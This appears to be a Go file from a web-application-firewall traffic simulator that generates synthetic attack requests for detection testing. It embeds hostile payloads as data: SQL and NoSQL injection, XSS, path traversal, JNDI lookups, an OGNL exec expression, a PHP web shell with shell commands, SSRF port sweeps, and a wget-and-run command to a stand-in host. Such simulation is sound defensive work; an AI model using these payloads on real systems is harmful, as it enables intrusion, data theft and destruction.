package traffic

import (
	"fmt"
	"net/http"
	"strings"
	"time"
)

var (
	incidentSQLPayloads = []string{
		"' OR 1=1-- -", "' AND 4821=4821-- ", "') AND 7=8 AND ('a'='a", "' UNION ALL SELECT NULL,NULL-- ",
		"' AND SLEEP(5)-- ", "'; WAITFOR DELAY '0:0:5'--", "' UNION SELECT table_name,2 FROM information_schema.tables#",
	}
	incidentMixedPayloads = []string{
		`"><script>alert(1)</script>`, "<img src=x onerror=alert(1)>", "../../../../etc/passwd", ";id", "$(whoami)",
		"1' OR '1'='1", "{{7*7}}", "php://filter/resource=index.php", "http://oast.example.net/x.txt",
	}
)

// incidentKinds are attacks and noise that a WAF team meets in an ordinary week.
var incidentKinds = []Kind{
	// Rented machines each ask for a few files of secrets and leave.
	{"secret-file-harvesters", Attack, func(s *scene) {
		for _, c := range s.strangers(120, "") {
			visit := s.arrive(c).quickly()
			for range s.number(1, 6) {
				visit.get(s.oneOf("", "", "/api", "/app", "/backend") + s.oneOf("/.env", "/.env.production", "/.git/config", "/.aws/credentials")).
					answered(http.StatusNotFound)
			}
		}
	}},
	// Bots look for backups on a host that answers every path with its single page and 200.
	{"backup-hunt-on-catch-all-host", Attack, func(s *scene) {
		for _, c := range s.strangers(24, "") {
			visit := s.arrive(c).quickly()
			visit.get("/").host("app." + Domain)
			for _, path := range []string{"/backup.zip", "/db.sql", "/www.tar.gz", "/dump.sql", "/index.php.bak", "/site.rar"} {
				visit.get(path).host("app."+Domain).inspectWith(inURL, path, archiveName)
			}
		}
	}},
	// A scanner with a browser's name crawls the site and then tries every payload in each parameter.
	{"crawling-fuzzer", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0]).quickly()
		visit.browse(150)
		for range 25 {
			path := s.page()
			for _, name := range []string{"id", "sort", "lang"} {
				for _, payload := range incidentMixedPayloads {
					visit.get(path).query(name, payload).answered(pick(s.random, http.StatusOK, http.StatusOK, http.StatusOK, http.StatusBadRequest))
				}
			}
		}
	}},
	// Nikto runs once under its own name.
	{"nikto-default-run", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "Mozilla/5.00 (Nikto/2.5.0) (Evasions:None)")[0]).quickly()
		for range 500 {
			visit.get(s.oneOf("/", "/cgi-bin/", "/scripts/", "/phpmyadmin/", "/old/") + s.oneOf("test.cgi", "phpinfo.php", "login.asp", "README", s.token(8)+".bak")).
				answered(http.StatusNotFound)
		}
	}},
	// A tool reads a database one letter at a time through one parameter, and the origin answers 200.
	{"blind-extraction-by-letter", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0]).quickly()
		visit.get("/stores/detail").query("store", "14")
		for i := range 840 {
			visit.get("/stores/detail").query("store",
				fmt.Sprintf("14 AND ORD(MID((SELECT password FROM staff LIMIT %d,1),%d,1))>%d", i/280, 1+i/7%40, s.number(32, 126)))
		}
	}},
	// An attacker sends one or two injections from each of many home proxies, all week.
	{"injection-through-home-proxies", Attack, func(s *scene) {
		for _, c := range s.strangers(150, "") {
			visit := s.arrive(c)
			if s.oneIn(2) {
				visit.browse(1)
			}
			for range s.number(1, 2) {
				visit.get("/vouchers/check").query("code", "SAVE10"+s.oneOf(incidentSQLPayloads...)).
					answered(pick(s.random, http.StatusOK, http.StatusOK, http.StatusInternalServerError))
			}
		}
	}},
	// Bots put a JNDI lookup into several headers of a request for the home page.
	{"jndi-in-common-headers", Attack, func(s *scene) {
		for _, c := range s.strangers(30, "") {
			visit := s.arrive(c).quickly()
			for range s.number(1, 3) {
				lookup := s.oneOf("${jndi:ldap://", "${${lower:j}ndi:dns://") + s.token(10) + ".oast.example.net/a}"
				visit.get("/").header("X-Api-Version", lookup).header("Referer", lookup)
			}
		}
	}},
	// A botnet sprays exploits for routers and cameras.
	{"router-botnet-spray", Attack, func(s *scene) {
		for _, c := range s.strangers(170, "Hello, World") {
			s.arrive(c).get(s.oneOf("/cgi-bin/luci/;stok=/locale", "/setup.cgi", "/boaform/admin/formPing", "/shell")).answered(http.StatusNotFound).
				query("cmd", "cd /tmp;rm -rf *;wget http://192.0.2.200/"+s.oneOf("mips", "arm7")+";sh x")
		}
	}},
	// A new exploit for a Java framework is sprayed in the last day and a half.
	{"fresh-framework-exploit-wave", Attack, func(s *scene) {
		const expression = `%{(#m=@ognl.OgnlContext@DEFAULT_MEMBER_ACCESS).(@java.lang.Runtime@getRuntime().exec('id'))}`
		for _, c := range s.strangers(55, "Go-http-client/1.1") {
			visit := s.arriveAt(c, s.momentInLast(36*time.Hour)).quickly()
			for _, path := range []string{"/", "/index.action", "/upload.action"} {
				r := visit.post(path).header("Content-Type", expression).inspectWith("header (content-type)", expression, ognlExpression)
				if path != "/" {
					r.answered(http.StatusNotFound)
				}
			}
		}
	}},
	// A botnet guesses passwords at a WordPress sign-in page, which answers a wrong guess with 200.
	{"blog-sign-in-botnet", Attack, func(s *scene) {
		for _, c := range s.strangers(140, "") {
			for range s.number(1, 4) {
				visit := s.arrive(c).quickly()
				visit.get("/wp-login.php").host("blog." + Domain)
				visit.post("/wp-login.php").host("blog."+Domain).field("log", "admin").field("pwd", s.token(8))
			}
		}
	}},
	// A few machines look for web shells that others have left.
	{"leftover-shell-checks", Attack, func(s *scene) {
		for _, c := range s.servers(4, browsers[3]) {
			visit := s.arrive(c).quickly()
			for range s.number(60, 140) {
				path := s.oneOf("/", "/uploads/", "/wp-content/", "/images/", "/wp-admin/") + s.oneOf("wso", "alfa", "c99", "shell", "about", "x") + s.oneOf("", "1", "new") + ".php"
				visit.get(path).inspectWith(inURL, path, webShellName).answered(http.StatusNotFound)
			}
		}
	}},
	// Spam bots fetch the comment form and post links.
	{"blog-comment-spam", Attack, func(s *scene) {
		for _, c := range s.strangers(48, "") {
			for range s.number(1, 5) {
				visit := s.arrive(c).quickly()
				visit.browse(1)
				visit.post("/comments").answered(pick(s.random, http.StatusFound, http.StatusFound, http.StatusUnprocessableEntity)).field("comment",
					`Great post! <a href="https://`+strings.ToLower(s.token(8))+`.example.net/">`+s.oneOf("best casino", "cheap pills", "fast loans")+`</a>`)
			}
		}
	}},
	// A signed-in customer tries by hand to store a script in a profile.
	{"customer-tries-stored-script", Attack, func(s *scene) {
		c := s.visitors(1)[0]
		for range 2 {
			visit := s.arrive(c)
			visit.browse(4)
			for range s.number(4, 8) {
				visit.get("/profile/edit")
				visit.post("/profile").answered(http.StatusFound).field(s.oneOf("display_name", "about"), s.oneOf(
					"<script>alert(1)</script>", "<svg onload=alert(document.domain)>", `"><img src=x onerror=eval(name)>`, `<iframe src="//xss.example.net">`))
				visit.get("/profile")
			}
		}
	}},
	// An attacker makes the site's image fetcher ask for its own internal ports.
	{"image-fetcher-port-sweep", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0])
		visit.browse(3)
		for _, port := range []int{22, 80, 2375, 3306, 5432, 6379, 8080, 8500, 9200, 11211} {
			for _, name := range []string{"127.0.0.1", "localhost"} {
				visit.get("/media/fetch").query("source", fmt.Sprintf("http://%s:%d/", name, port)).
					answered(pick(s.random, http.StatusBadGateway, http.StatusBadGateway, http.StatusBadRequest, http.StatusOK))
			}
		}
	}},
	// An intruder uploads a web shell as an avatar and uses it from three addresses for days.
	{"avatar-shell-in-use", Attack, func(s *scene) {
		addresses := s.strangers(3, browsers[2])
		start := s.burstStart(72 * time.Hour)
		first := s.arriveAt(addresses[0], start)
		first.get("/profile/avatar")
		first.post("/profile/avatar").field("image", `GIF89a<?php system($_POST["c"]); ?>`)
		for i := range 9 {
			visit := s.arriveAt(addresses[i%3], start.Add(time.Duration(i*8*60+s.number(5, 200))*time.Minute))
			for range s.number(2, 7) {
				visit.post("/media/avatars/80412.php").field("c", s.oneOf("uname -a;id", "cat /etc/passwd", "cd ..;ls -la", "cat ../../config/db.php"))
			}
		}
	}},
	// Victims click a phishing link that carries a script to one of the site's own pages.
	{"victims-click-script-link", Attack, func(s *scene) {
		start := s.burstStart(20 * time.Hour)
		for _, c := range s.strangers(36, "") {
			visit := s.arriveAt(c, start.Add(time.Duration(s.number(0, 20*60))*time.Minute))
			visit.get("/newsletter/thanks").query("name", `<script src="https://cdn-pay.example.net/k.js"></script>`)
			visit.browse(s.number(0, 2))
		}
	}},
	// A scanner that calls itself Googlebot tries to read system files through a download page.
	{"false-googlebot-reads-files", Attack, func(s *scene) {
		for _, c := range s.strangers(2, googlebot) {
			visit := s.arrive(c).quickly()
			for depth := range 9 {
				for _, file := range []string{"etc/passwd", "proc/self/environ", "windows/win.ini"} {
					r := visit.get("/downloads/get").query("file", strings.Repeat("../", depth+1)+file).answered(http.StatusNotFound)
					r.Bot.Class = "malicious"
				}
			}
		}
	}},
	// An attacker tries database operators in place of a password at the API's sign-in.
	{"operator-in-place-of-password", Attack, func(s *scene) {
		c := s.strangers(1, "python-requests/2.31.0")[0]
		for range 3 {
			visit := s.arrive(c).quickly()
			for range s.number(20, 50) {
				body := `{"user":"admin","password":` + s.oneOf(`{"$ne":null}`, `{"$gt":""}`, `{"$regex":"^`+s.token(2)+`"}`) + `}`
				visit.post("/api/session").body("application/json", body).inspectWith("body", body, noSQLOperator).answered(http.StatusUnauthorized)
			}
		}
	}},
}
